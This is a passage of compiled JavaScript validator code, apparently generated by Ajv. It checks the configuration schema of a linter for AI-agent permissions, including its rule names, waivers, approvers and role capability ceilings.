{instancePath:instancePath+"/diagnostics",parentData:data,parentDataProperty:"diagnostics",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.sandbox_network !== undefined){if(!(validate143(data.sandbox_network, {instancePath:instancePath+"/sandbox_network",parentData:data,parentDataProperty:"sandbox_network",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.workflow !== undefined){if(!(validate143(data.workflow, {instancePath:instancePath+"/workflow",parentData:data,parentDataProperty:"workflow",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.sessions !== undefined){if(!(validate143(data.sessions, {instancePath:instancePath+"/sessions",parentData:data,parentDataProperty:"sessions",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.grep !== undefined){if(!(validate143(data.grep, {instancePath:instancePath+"/grep",parentData:data,parentDataProperty:"grep",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.glob !== undefined){if(!(validate143(data.glob, {instancePath:instancePath+"/glob",parentData:data,parentDataProperty:"glob",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.code_search !== undefined){if(!(validate143(data.code_search, {instancePath:instancePath+"/code_search",parentData:data,parentDataProperty:"code_search",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.code_edit !== undefined){if(!(validate143(data.code_edit, {instancePath:instancePath+"/code_edit",parentData:data,parentDataProperty:"code_edit",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}}else {const err1 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema38.type,parentSchema:schema38,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}validate142.errors = vErrors;return errors === 0;}function validate99(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(func2.call(schema36.properties, key0))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema36,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.version !== undefined){let data0 = data.version;if(1 !== data0){const err1 = {instancePath:instancePath+"/version",schemaPath:"#/properties/version/const",keyword:"const",params:{allowedValue: 1},schema:1,parentSchema:schema36.properties.version,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.engines !== undefined){let data1 = data.engines;if(Array.isArray(data1)){if(data1.length < 1){const err2 = {instancePath:instancePath+"/engines",schemaPath:"#/properties/engines/minItems",keyword:"minItems",params:{limit: 1},schema:1,parentSchema:schema36.properties.engines,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}const len0 = data1.length;for(let i0=0; i0<len0; i0++){let data2 = data1[i0];if(!((data2 === "v2") || (data2 === "v3"))){const err3 = {instancePath:instancePath+"/engines/" + i0,schemaPath:"#/properties/engines/items/enum",keyword:"enum",params:{allowedValues: schema36.properties.engines.items.enum},schema:schema36.properties.engines.items.enum,parentSchema:schema36.properties.engines.items,data:data2};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}}else {const err4 = {instancePath:instancePath+"/engines",schemaPath:"#/properties/engines/type",keyword:"type",params:{type: "array"},schema:schema36.properties.engines.type,parentSchema:schema36.properties.engines,data:data1};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.failOn !== undefined){let data3 = data.failOn;if(!(((((data3 === "low") || (data3 === "medium")) || (data3 === "high")) || (data3 === "critical")) || (data3 === "never"))){const err5 = {instancePath:instancePath+"/failOn",schemaPath:"#/properties/failOn/enum",keyword:"enum",params:{allowedValues: schema36.properties.failOn.enum},schema:schema36.properties.failOn.enum,parentSchema:schema36.properties.failOn,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.approvers !== undefined){let data4 = data.approvers;if(Array.isArray(data4)){if(data4.length < 1){const err6 = {instancePath:instancePath+"/approvers",schemaPath:"#/properties/approvers/minItems",keyword:"minItems",params:{limit: 1},schema:1,parentSchema:schema36.properties.approvers,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}const len1 = data4.length;for(let i1=0; i1<len1; i1++){let data5 = data4[i1];if(typeof data5 === "string"){if(!pattern3.test(data5)){const err7 = {instancePath:instancePath+"/approvers/" + i1,schemaPath:"#/properties/approvers/items/pattern",keyword:"pattern",params:{pattern: "^@?[\\w-]+$"},schema:"^@?[\\w-]+$",parentSchema:schema36.properties.approvers.items,data:data5};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}else {const err8 = {instancePath:instancePath+"/approvers/" + i1,schemaPath:"#/properties/approvers/items/type",keyword:"type",params:{type: "string"},schema:schema36.properties.approvers.items.type,parentSchema:schema36.properties.approvers.items,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}}else {const err9 = {instancePath:instancePath+"/approvers",schemaPath:"#/properties/approvers/type",keyword:"type",params:{type: "array"},schema:schema36.properties.approvers.type,parentSchema:schema36.properties.approvers,data:data4};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data.selfApproval !== undefined){let data6 = data.selfApproval;if(typeof data6 !== "boolean"){const err10 = {instancePath:instancePath+"/selfApproval",schemaPath:"#/properties/selfApproval/type",keyword:"type",params:{type: "boolean"},schema:schema36.properties.selfApproval.type,parentSchema:schema36.properties.selfApproval,data:data6};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}if(data.ignore !== undefined){let data7 = data.ignore;if(Array.isArray(data7)){const len2 = data7.length;for(let i2=0; i2<len2; i2++){let data8 = data7[i2];if(typeof data8 !== "string"){const err11 = {instancePath:instancePath+"/ignore/" + i2,schemaPath:"#/properties/ignore/items/type",keyword:"type",params:{type: "string"},schema:schema36.properties.ignore.items.type,parentSchema:schema36.properties.ignore.items,data:data8};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}}else {const err12 = {instancePath:instancePath+"/ignore",schemaPath:"#/properties/ignore/type",keyword:"type",params:{type: "array"},schema:schema36.properties.ignore.type,parentSchema:schema36.properties.ignore,data:data7};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}if(data.rules !== undefined){let data9 = data.rules;if(data9 && typeof data9 == "object" && !Array.isArray(data9)){for(const key1 in data9){if(!(func2.call(schema36.properties.rules.properties, key1))){const err13 = {instancePath:instancePath+"/rules",schemaPath:"#/properties/rules/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key1},schema:false,parentSchema:schema36.properties.rules,data:data9};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}}if(data9["boundary-test"] !== undefined){if(!(validate100(data9["boundary-test"], {instancePath:instancePath+"/rules/boundary-test",parentData:data9,parentDataProperty:"boundary-test",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["broad-aws"] !== undefined){if(!(validate100(data9["broad-aws"], {instancePath:instancePath+"/rules/broad-aws",parentData:data9,parentDataProperty:"broad-aws",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["bypassable-deny"] !== undefined){if(!(validate100(data9["bypassable-deny"], {instancePath:instancePath+"/rules/bypassable-deny",parentData:data9,parentDataProperty:"bypassable-deny",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["command-escape"] !== undefined){if(!(validate100(data9["command-escape"], {instancePath:instancePath+"/rules/command-escape",parentData:data9,parentDataProperty:"command-escape",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["dead-guard"] !== undefined){if(!(validate100(data9["dead-guard"], {instancePath:instancePath+"/rules/dead-guard",parentData:data9,parentDataProperty:"dead-guard",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["delegation-escalation"] !== undefined){if(!(validate100(data9["delegation-escalation"], {instancePath:instancePath+"/rules/delegation-escalation",parentData:data9,parentDataProperty:"delegation-escalation",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["destructive-command"] !== undefined){if(!(validate100(data9["destructive-command"], {instancePath:instancePath+"/rules/destructive-command",parentData:data9,parentDataProperty:"destructive-command",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["dropped-rule"] !== undefined){if(!(validate100(data9["dropped-rule"], {instancePath:instancePath+"/rules/dropped-rule",parentData:data9,parentDataProperty:"dropped-rule",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["duplicate-agent"] !== undefined){if(!(validate100(data9["duplicate-agent"], {instancePath:instancePath+"/rules/duplicate-agent",parentData:data9,parentDataProperty:"duplicate-agent",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["duplicate-key"] !== undefined){if(!(validate100(data9["duplicate-key"], {instancePath:instancePath+"/rules/duplicate-key",parentData:data9,parentDataProperty:"duplicate-key",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["empty-match"] !== undefined){if(!(validate100(data9["empty-match"], {instancePath:instancePath+"/rules/empty-match",parentData:data9,parentDataProperty:"empty-match",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["engine-mismatch"] !== undefined){if(!(validate100(data9["engine-mismatch"], {instancePath:instancePath+"/rules/engine-mismatch",parentData:data9,parentDataProperty:"engine-mismatch",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["exfiltration-path"] !== undefined){if(!(validate100(data9["exfiltration-path"], {instancePath:instancePath+"/rules/exfiltration-path",parentData:data9,parentDataProperty:"exfiltration-path",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["hidden-unicode"] !== undefined){if(!(validate100(data9["hidden-unicode"], {instancePath:instancePath+"/rules/hidden-unicode",parentData:data9,parentDataProperty:"hidden-unicode",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["iam-escalation"] !== undefined){if(!(validate100(data9["iam-escalation"], {instancePath:instancePath+"/rules/iam-escalation",parentData:data9,parentDataProperty:"iam-escalation",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["insecure-url"] !== undefined){if(!(validate100(data9["insecure-url"], {instancePath:instancePath+"/rules/insecure-url",parentData:data9,parentDataProperty:"insecure-url",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["invalid-config"] !== undefined){if(!(validate100(data9["invalid-config"], {instancePath:instancePath+"/rules/invalid-config",parentData:data9,parentDataProperty:"invalid-config",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["invalid-pattern"] !== undefined){if(!(validate100(data9["invalid-pattern"], {instancePath:instancePath+"/rules/invalid-pattern",parentData:data9,parentDataProperty:"invalid-pattern",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["literal-secret"] !== undefined){if(!(validate100(data9["literal-secret"], {instancePath:instancePath+"/rules/literal-secret",parentData:data9,parentDataProperty:"literal-secret",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["missing-file"] !== undefined){if(!(validate100(data9["missing-file"], {instancePath:instancePath+"/rules/missing-file",parentData:data9,parentDataProperty:"missing-file",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["not-loaded"] !== undefined){if(!(validate100(data9["not-loaded"], {instancePath:instancePath+"/rules/not-loaded",parentData:data9,parentDataProperty:"not-loaded",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["open-sandbox"] !== undefined){if(!(validate100(data9["open-sandbox"], {instancePath:instancePath+"/rules/open-sandbox",parentData:data9,parentDataProperty:"open-sandbox",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["pattern-dialect"] !== undefined){if(!(validate100(data9["pattern-dialect"], {instancePath:instancePath+"/rules/pattern-dialect",parentData:data9,parentDataProperty:"pattern-dialect",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["remote-script"] !== undefined){if(!(validate100(data9["remote-script"], {instancePath:instancePath+"/rules/remote-script",parentData:data9,parentDataProperty:"remote-script",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["role-ceiling"] !== undefined){if(!(validate100(data9["role-ceiling"], {instancePath:instancePath+"/rules/role-ceiling",parentData:data9,parentDataProperty:"role-ceiling",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["role-mismatch"] !== undefined){if(!(validate100(data9["role-mismatch"], {instancePath:instancePath+"/rules/role-mismatch",parentData:data9,parentDataProperty:"role-mismatch",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["secret-access"] !== undefined){if(!(validate100(data9["secret-access"], {instancePath:instancePath+"/rules/secret-access",parentData:data9,parentDataProperty:"secret-access",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["self-modification"] !== undefined){if(!(validate100(data9["self-modification"], {instancePath:instancePath+"/rules/self-modification",parentData:data9,parentDataProperty:"self-modification",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["shadowed-rule"] !== undefined){if(!(validate100(data9["shadowed-rule"], {instancePath:instancePath+"/rules/shadowed-rule",parentData:data9,parentDataProperty:"shadowed-rule",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["shared-role"] !== undefined){if(!(validate100(data9["shared-role"], {instancePath:instancePath+"/rules/shared-role",parentData:data9,parentDataProperty:"shared-role",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["stale-waiver"] !== undefined){if(!(validate100(data9["stale-waiver"], {instancePath:instancePath+"/rules/stale-waiver",parentData:data9,parentDataProperty:"stale-waiver",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["trust-all-in-ci"] !== undefined){if(!(validate100(data9["trust-all-in-ci"], {instancePath:instancePath+"/rules/trust-all-in-ci",parentData:data9,parentDataProperty:"trust-all-in-ci",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["unknown-key"] !== undefined){if(!(validate100(data9["unknown-key"], {instancePath:instancePath+"/rules/unknown-key",parentData:data9,parentDataProperty:"unknown-key",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["unknown-tool"] !== undefined){if(!(validate100(data9["unknown-tool"], {instancePath:instancePath+"/rules/unknown-tool",parentData:data9,parentDataProperty:"unknown-tool",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["unpinned-server"] !== undefined){if(!(validate100(data9["unpinned-server"], {instancePath:instancePath+"/rules/unpinned-server",parentData:data9,parentDataProperty:"unpinned-server",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["unrestricted-mcp"] !== undefined){if(!(validate100(data9["unrestricted-mcp"], {instancePath:instancePath+"/rules/unrestricted-mcp",parentData:data9,parentDataProperty:"unrestricted-mcp",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["unrestricted-shell"] !== undefined){if(!(validate100(data9["unrestricted-shell"], {instancePath:instancePath+"/rules/unrestricted-shell",parentData:data9,parentDataProperty:"unrestricted-shell",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["unrestricted-write"] !== undefined){if(!(validate100(data9["unrestricted-write"], {instancePath:instancePath+"/rules/unrestricted-write",parentData:data9,parentDataProperty:"unrestricted-write",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["unused-approval"] !== undefined){if(!(validate100(data9["unused-approval"], {instancePath:instancePath+"/rules/unused-approval",parentData:data9,parentDataProperty:"unused-approval",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["void-allowlist"] !== undefined){if(!(validate100(data9["void-allowlist"], {instancePath:instancePath+"/rules/void-allowlist",parentData:data9,parentDataProperty:"void-allowlist",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}if(data9["weak-deny"] !== undefined){if(!(validate100(data9["weak-deny"], {instancePath:instancePath+"/rules/weak-deny",parentData:data9,parentDataProperty:"weak-deny",rootData}))){vErrors = vErrors === null ? validate100.errors : vErrors.concat(validate100.errors);errors = vErrors.length;}}}else {const err14 = {instancePath:instancePath+"/rules",schemaPath:"#/properties/rules/type",keyword:"type",params:{type: "object"},schema:schema36.properties.rules.type,parentSchema:schema36.properties.rules,data:data9};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}if(data.waivers !== undefined){let data51 = data.waivers;if(Array.isArray(data51)){const len3 = data51.length;for(let i3=0; i3<len3; i3++){let data52 = data51[i3];if(data52 && typeof data52 == "object" && !Array.isArray(data52)){if(data52.rule === undefined){const err15 = {instancePath:instancePath+"/waivers/" + i3,schemaPath:"#/properties/waivers/items/required",keyword:"required",params:{missingProperty: "rule"},schema:schema36.properties.waivers.items.required,parentSchema:schema36.properties.waivers.items,data:data52};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}if(data52.reason === undefined){const err16 = {instancePath:instancePath+"/waivers/" + i3,schemaPath:"#/properties/waivers/items/required",keyword:"required",params:{missingProperty: "reason"},schema:schema36.properties.waivers.items.required,parentSchema:schema36.properties.waivers.items,data:data52};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}if(data52.expires === undefined){const err17 = {instancePath:instancePath+"/waivers/" + i3,schemaPath:"#/properties/waivers/items/required",keyword:"required",params:{missingProperty: "expires"},schema:schema36.properties.waivers.items.required,parentSchema:schema36.properties.waivers.items,data:data52};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}for(const key2 in data52){if(!(((((key2 === "rule") || (key2 === "agent")) || (key2 === "path")) || (key2 === "reason")) || (key2 === "expires"))){const err18 = {instancePath:instancePath+"/waivers/" + i3,schemaPath:"#/properties/waivers/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key2},schema:false,parentSchema:schema36.properties.waivers.items,data:data52};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data52.rule !== undefined){let data53 = data52.rule;if(!(((((((((((((((((((((((((((((((((((((((((data53 === "boundary-test") || (data53 === "broad-aws")) || (data53 === "bypassable-deny")) || (data53 === "command-escape")) || (data53 === "dead-guard")) || (data53 === "delegation-escalation")) || (data53 === "destructive-command")) || (data53 === "dropped-rule")) || (data53 === "duplicate-agent")) || (data53 === "duplicate-key")) || (data53 === "empty-match")) || (data53 === "engine-mismatch")) || (data53 === "exfiltration-path")) || (data53 === "hidden-unicode")) || (data53 === "iam-escalation")) || (data53 === "insecure-url")) || (data53 === "invalid-config")) || (data53 === "invalid-pattern")) || (data53 === "literal-secret")) || (data53 === "missing-file")) || (data53 === "not-loaded")) || (data53 === "open-sandbox")) || (data53 === "pattern-dialect")) || (data53 === "remote-script")) || (data53 === "role-ceiling")) || (data53 === "role-mismatch")) || (data53 === "secret-access")) || (data53 === "self-modification")) || (data53 === "shadowed-rule")) || (data53 === "shared-role")) || (data53 === "stale-waiver")) || (data53 === "trust-all-in-ci")) || (data53 === "unknown-key")) || (data53 === "unknown-tool")) || (data53 === "unpinned-server")) || (data53 === "unrestricted-mcp")) || (data53 === "unrestricted-shell")) || (data53 === "unrestricted-write")) || (data53 === "unused-approval")) || (data53 === "void-allowlist")) || (data53 === "weak-deny"))){const err19 = {instancePath:instancePath+"/waivers/" + i3+"/rule",schemaPath:"#/properties/waivers/items/properties/rule/enum",keyword:"enum",params:{allowedValues: schema36.properties.waivers.items.properties.rule.enum},schema:schema36.properties.waivers.items.properties.rule.enum,parentSchema:schema36.properties.waivers.items.properties.rule,data:data53};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}if(data52.agent !== undefined){let data54 = data52.agent;if(typeof data54 !== "string"){const err20 = {instancePath:instancePath+"/waivers/" + i3+"/agent",schemaPath:"#/properties/waivers/items/properties/agent/type",keyword:"type",params:{type: "string"},schema:schema36.properties.waivers.items.properties.agent.type,parentSchema:schema36.properties.waivers.items.properties.agent,data:data54};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}}if(data52.path !== undefined){let data55 = data52.path;if(typeof data55 !== "string"){const err21 = {instancePath:instancePath+"/waivers/" + i3+"/path",schemaPath:"#/properties/waivers/items/properties/path/type",keyword:"type",params:{type: "string"},schema:schema36.properties.waivers.items.properties.path.type,parentSchema:schema36.properties.waivers.items.properties.path,data:data55};if(vErrors === null){vErrors = [err21];}else {vErrors.push(err21);}errors++;}}if(data52.reason !== undefined){let data56 = data52.reason;if(typeof data56 === "string"){if(data56.length < 1){const err22 = {instancePath:instancePath+"/waivers/" + i3+"/reason",schemaPath:"#/properties/waivers/items/properties/reason/minLength",keyword:"minLength",params:{limit: 1},schema:1,parentSchema:schema36.properties.waivers.items.properties.reason,data:data56};if(vErrors === null){vErrors = [err22];}else {vErrors.push(err22);}errors++;}}else {const err23 = {instancePath:instancePath+"/waivers/" + i3+"/reason",schemaPath:"#/properties/waivers/items/properties/reason/type",keyword:"type",params:{type: "string"},schema:schema36.properties.waivers.items.properties.reason.type,parentSchema:schema36.properties.waivers.items.properties.reason,data:data56};if(vErrors === null){vErrors = [err23];}else {vErrors.push(err23);}errors++;}}if(data52.expires !== undefined){let data57 = data52.expires;if(typeof data57 === "string"){if(!pattern4.test(data57)){const err24 = {instancePath:instancePath+"/waivers/" + i3+"/expires",schemaPath:"#/properties/waivers/items/properties/expires/pattern",keyword:"pattern",params:{pattern: "^\\d{4}-\\d\\d-\\d\\d$"},schema:"^\\d{4}-\\d\\d-\\d\\d$",parentSchema:schema36.properties.waivers.items.properties.expires,data:data57};if(vErrors === null){vErrors = [err24];}else {vErrors.push(err24);}errors++;}}else {const err25 = {instancePath:instancePath+"/waivers/" + i3+"/expires",schemaPath:"#/properties/waivers/items/properties/expires/type",keyword:"type",params:{type: "string"},schema:schema36.properties.waivers.items.properties.expires.type,parentSchema:schema36.properties.waivers.items.properties.expires,data:data57};if(vErrors === null){vErrors = [err25];}else {vErrors.push(err25);}errors++;}}}else {const err26 = {instancePath:instancePath+"/waivers/" + i3,schemaPath:"#/properties/waivers/items/type",keyword:"type",params:{type: "object"},schema:schema36.properties.waivers.items.type,parentSchema:schema36.properties.waivers.items,data:data52};if(vErrors === null){vErrors = [err26];}else {vErrors.push(err26);}errors++;}}}else {const err27 = {instancePath:instancePath+"/waivers",schemaPath:"#/properties/waivers/type",keyword:"type",params:{type: "array"},schema:schema36.properties.waivers.type,parentSchema:schema36.properties.waivers,data:data51};if(vErrors === null){vErrors = [err27];}else {vErrors.push(err27);}errors++;}}if(data.requireRole !== undefined){let data58 = data.requireRole;if(typeof data58 !== "boolean"){const err28 = {instancePath:instancePath+"/requireRole",schemaPath:"#/properties/requireRole/type",keyword:"type",params:{type: "boolean"},schema:schema36.properties.requireRole.type,parentSchema:schema36.properties.requireRole,data:data58};if(vErrors === null){vErrors = [err28];}else {vErrors.push(err28);}errors++;}}if(data.roles !== undefined){let data59 = data.roles;if(data59 && typeof data59 == "object" && !Array.isArray(data59)){for(const key3 in data59){let data60 = data59[key3];if(data60 && typeof data60 == "object" && !Array.isArray(data60)){if(data60.agents === undefined){const err29 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/roles/additionalProperties/required",keyword:"required",params:{missingProperty: "agents"},schema:schema36.properties.roles.additionalProperties.required,parentSchema:schema36.properties.roles.additionalProperties,data:data60};if(vErrors === null){vErrors = [err29];}else {vErrors.push(err29);}errors++;}for(const key4 in data60){if(!(((key4 === "agents") || (key4 === "ceiling")) || (key4 === "iamPolicy"))){const err30 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/roles/additionalProperties/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key4},schema:false,parentSchema:schema36.properties.roles.additionalProperties,data:data60};if(vErrors === null){vErrors = [err30];}else {vErrors.push(err30);}errors++;}}if(data60.agents !== undefined){let data61 = data60.agents;if(Array.isArray(data61)){const len4 = data61.length;for(let i4=0; i4<len4; i4++){let data62 = data61[i4];if(typeof data62 !== "string"){const err31 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/agents/" + i4,schemaPath:"#/properties/roles/additionalProperties/properties/agents/items/type",keyword:"type",params:{type: "string"},schema:schema36.properties.roles.additionalProperties.properties.agents.items.type,parentSchema:schema36.properties.roles.additionalProperties.properties.agents.items,data:data62};if(vErrors === null){vErrors = [err31];}else {vErrors.push(err31);}errors++;}}}else {const err32 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/agents",schemaPath:"#/properties/roles/additionalProperties/properties/agents/type",keyword:"type",params:{type: "array"},schema:schema36.properties.roles.additionalProperties.properties.agents.type,parentSchema:schema36.properties.roles.additionalProperties.properties.agents,data:data61};if(vErrors === null){vErrors = [err32];}else {vErrors.push(err32);}errors++;}}if(data60.ceiling !== undefined){let data63 = data60.ceiling;if(Array.isArray(data63)){const len5 = data63.length;for(let i5=0; i5<len5; i5++){let data64 = data63[i5];if(data64 && typeof data64 == "object" && !Array.isArray(data64)){if(data64.capability === undefined){const err33 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5,schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/required",keyword:"required",params:{missingProperty: "capability"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.required,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items,data:data64};if(vErrors === null){vErrors = [err33];}else {vErrors.push(err33);}errors++;}if(data64.effect === undefined){const err34 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5,schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/required",keyword:"required",params:{missingProperty: "effect"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.required,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items,data:data64};if(vErrors === null){vErrors = [err34];}else {vErrors.push(err34);}errors++;}for(const key5 in data64){if(!((((key5 === "capability") || (key5 === "effect")) || (key5 === "match")) || (key5 === "exclude"))){const err35 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5,schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key5},schema:false,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items,data:data64};if(vErrors === null){vErrors = [err35];}else {vErrors.push(err35);}errors++;}}if(data64.capability !== undefined){let data65 = data64.capability;if(!((((((((((((((((((data65 === "shell") || (data65 === "fs_read")) || (data65 === "fs_write")) || (data65 === "aws")) || (data65 === "mcp")) || (data65 === "web_fetch")) || (data65 === "web_search")) || (data65 === "subagent")) || (data65 === "skill")) || (data65 === "power")) || (data65 === "context")) || (data65 === "diagnostics")) || (data65 === "sandbox_network")) || (data65 === "workflow")) || (data65 === "sessions")) || (data65 === "filesystem")) || (data65 === "builtin")) || (data65 === "all"))){const err36 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5+"/capability",schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/properties/capability/enum",keyword:"enum",params:{allowedValues: schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.capability.enum},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.capability.enum,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.capability,data:data65};if(vErrors === null){vErrors = [err36];}else 